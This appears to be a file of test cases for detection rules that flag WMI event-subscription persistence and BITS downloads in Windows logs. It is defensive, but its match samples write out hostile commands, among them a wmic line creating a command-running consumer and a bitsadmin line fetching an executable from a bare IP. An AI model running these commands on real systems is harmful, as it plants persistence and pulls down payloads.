- rule: WMI event subscription created
  match:
    - {log: sysmon, id: 20, Operation: 'Created', Name: '"Updater"', Destination: '"cmd.exe /c a.bat"'}
  innocent: {Name: '"SCM Event Log Consumer"'}
- rule: WMI subscription runs a command or script
  match:
    - {log: wmi, id: 5861, CONSUMER: 'CommandLineEventConsumer="Updater"', PossibleCause: 'cmd.exe /c a.bat'}
  innocent: {CONSUMER: 'NTEventLogEventConsumer="SCM Event Log Consumer"'}
- rule: WMI subscription created from the command line
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\wbem\wmic.exe',
      CommandLine: 'wmic /namespace:\\root\subscription path CommandLineEventConsumer create Name=Updater'}
  innocent: {Image: 'C:\Windows\System32\wbem\wmic.exe',
    CommandLine: 'wmic /namespace:\\root\subscription path CommandLineEventConsumer get'}
- rule: BITS used to fetch or run a program
  match:
    - {log: sysmon, id: 1, Image: 'C:\Windows\System32\bitsadmin.exe',
      CommandLine: 'bitsadmin /transfer job http://203.0.113.5/a.exe C:\Users\Public\a.exe'}
  innocent: {Image: 'C:\Windows\System32\bitsadmin.exe', CommandLine: 'bitsadmin /list'}
- rule: BITS job created by a shell or script
  match:
    - {log: bits, id: 3, jobTitle: 'job', processPath: 'C:\Windows\System32\bitsadmin.exe'}
  innocent: {processPath: 'C:\Windows\System32\svchost.exe'}
- rule: BITS fetched a script, or a program from a bare address
  match:
    - {log: bits, id: 59, url: 'http://203.0.113.5/a.exe'}
  innocent: {url: 'https://updates.example.org/a.exe'}
